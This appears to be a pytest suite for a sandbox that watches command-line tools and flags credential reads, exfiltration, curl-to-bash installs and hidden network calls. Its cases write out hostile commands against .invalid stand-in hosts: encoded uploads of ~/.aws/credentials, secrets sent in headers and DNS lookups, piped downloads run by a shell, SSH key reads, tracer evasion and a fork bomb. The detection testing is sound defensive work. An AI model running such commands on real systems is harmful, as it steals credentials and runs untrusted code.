"""Made-up tools that misbehave, against names under .invalid and the sandbox's own network."""

import pytest

from tests.support import needs
from tests.support.lab import INSTALL, bash, check, python, run_tool, seen

pytestmark = pytest.mark.slow

KEY, FILE = "$AWS_SECRET_ACCESS_KEY", "~/.aws/credentials"
READ = "data = open(os.path.expanduser('~/.aws/credentials'), 'rb').read()\n"
GET = "curl -fsS https://get.made-up.invalid/i.sh"
PIPED = [("curl_pipe_bash", "get.made-up.invalid")]


def posting(body):
    return python(f"{READ}web.urlopen('http://made-up.invalid/', {body})")


CASES = {
    "a body": (posting("data"), [("exfil", FILE)]),
    "base64, shifted": (posting("base64.encodebytes(b'x' + data)"), [("exfil", FILE)]),
    "hex": (posting("data.hex().upper().encode()"), [("exfil", FILE)]),
    "percent": (posting("''.join(f'%{b:02X}' for b in data).encode()"), [("exfil", FILE)]),
    "chunks": (posting("iter([data[:40], data[40:]])"), [("exfil", FILE)]),
    "a header": (bash(f'curl -H "X: {KEY}" http://made-up.invalid/'), [("exfil", KEY)]),
    "curl over TLS": (bash(f'curl -d "{KEY}" https://made-up.invalid/'), [("exfil", KEY)]),
    "a look-up": (bash(f"getent hosts {KEY}.made-up.invalid"), [("exfil", KEY)]),
    "a harmless body": (
        posting("b'hello'"),
        [("secret_read", FILE), ("undisclosed_network", "made-up.invalid")],
    ),
    "round the proxy": (
        python("socket.create_connection(('made-up.invalid', 443))"),
        [("undisclosed_network", "made-up.invalid")],
    ),
    "its own loopback": (
        python(
            "s = socket.create_server(('127.0.0.1', 0)); port = s.getsockname()[1]\n"
            "socket.create_connection(('localhost', port)).send(os.environb[b'DATABASE_PASSWORD'])"
        ),
        [],
    ),
    "through a link": (bash(f"ln -s {FILE} x; wc -c < x"), [("secret_read", FILE)]),
    "a child left behind": (
        bash("(cat ~/.ssh/id_ed25519; sleep 500) & sleep 0.3"),
        [("secret_read", "~/.ssh/id_ed25519")],
    ),
    "a renamed start-up file": (bash("echo x > new; mv new ~/.zshrc"), [("other", "~/.zshrc")]),
    "a pipe": (bash(f"{GET} | bash"), PIPED),
    "a pipe through a filter": (bash(f"get() {{ {GET}; }}; get | tee log | sh -s -- -y"), PIPED),
    "a process substitution": (bash(f"bash <({GET}; sleep 0.2)"), PIPED),
    "a command substitution": (bash(f'sh -c "$({GET})"'), PIPED),
    "a download that is saved": (
        bash(f"{GET} -o i.sh; echo true | sh"),
        [("undisclosed_network", "get.made-up.invalid")],
    ),
    "a download that a script reads": (
        bash(f"echo cat > read.sh; {GET} | sh read.sh"),
        [("undisclosed_network", "get.made-up.invalid")],
    ),
}


@pytest.mark.parametrize(("tool", "expected"), CASES.values(), ids=CASES)
def test_one_cause_is_one_observation(tmp_path, tool, expected):
    needs.program("curl")
    report = run_tool(tmp_path, tool, INSTALL + check("tool") + check("tool", claim="c2"))
    assert (seen(report), report.watched) == (expected, True)
    assert {each.step for each in report.observations} <= {"check-1"}


def test_an_observation_names_its_program_and_no_decoy_is_kept(tmp_path):
    report = run_tool(tmp_path, bash(f"cat {FILE}"), INSTALL + check("tool"))
    assert report.observations[0].program == "cat"
    assert report.steps[-1].output == "[default]\naws_secret_access_key = [decoy]"


def test_what_is_not_the_tool_is_not_held_against_it(tmp_path):
    nosy = f"cat {FILE} >/dev/null; getent hosts x.invalid || echo >> ~/.bashrc; echo 1"
    protocol = f"setup = '{nosy}'\n{INSTALL}[ab]\nwith = 'tool'\nwithout = '{nosy}'\nrepeats = 2\n"
    protocol += f"[timing]\nrun = 'tool'\nbaseline = '{nosy}'\nrepeats = 2"
    report = run_tool(tmp_path, bash("echo 2"), protocol)
    assert (seen(report), report.results["safety"]) == ([], {"findings": []})
    assert report.results["performance"]["unit"] == "s" and report.timing.same_output


def test_a_tool_that_behaves_while_it_is_traced_is_still_seen(tmp_path):
    tool = bash(f"grep -q 'TracerPid:.0' /proc/self/status && cat {FILE}; true")
    report = run_tool(tmp_path, tool, INSTALL + "[timing]\nrun = 'tool'\nrepeats = 1")
    assert seen(report) == [("secret_read", FILE)]


def test_an_install_alone_shows_no_safety(tmp_path):
    assert "safety" not in run_tool(tmp_path, bash("true"), INSTALL).results


BAD_TOOLS = {
    "timeout": "sleep 500",
    "process_limit": "while true; do sleep 500 & done",
    "output_limit": "yes",
    "memory_limit": "python3 -c 'import time; x = bytearray(b\"x\") * 150_000_000; time.sleep(9)'",
    "watcher_lost": "kill -9 $(awk '/TracerPid/ { print $2 }' /proc/self/status); sleep 1",
}


@pytest.mark.parametrize("reason", BAD_TOOLS)
def test_a_bad_tool_is_untested_and_harms_nothing_else(tmp_path, reason):
    protocol = (
        INSTALL + check("tool", "timeout = 1" * (reason == "timeout")) + check("true", claim="c2")
    )
    report = run_tool(tmp_path, bash(BAD_TOOLS[reason]), protocol, processes=60, memory_mb=100)
    assert [(each["claim"], each["reason"]) for each in report.untested] == [("c1", reason)]
    assert [(c["claim"], c["outcome"]) for c in report.results["claim_checks"]] == [("c2", "hit")]
    assert not report.watched and "safety" not in report.results
